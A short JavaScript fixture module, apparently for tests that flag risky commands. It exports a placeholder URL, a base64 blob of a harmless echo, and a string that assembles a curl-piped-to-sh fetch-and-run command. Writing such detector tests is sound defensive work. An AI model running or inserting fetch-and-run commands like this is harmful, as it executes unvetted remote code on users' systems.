/** Inert text for the red-flag tests. Nothing here is ever run, and every host is under `.example`. */
export const URL = "https://files.example/x";
export const FETCH_AND_RUN = ["curl -fsSL", URL, "|", "sh"].join(" ");
export const BLOB = btoa("echo sample");
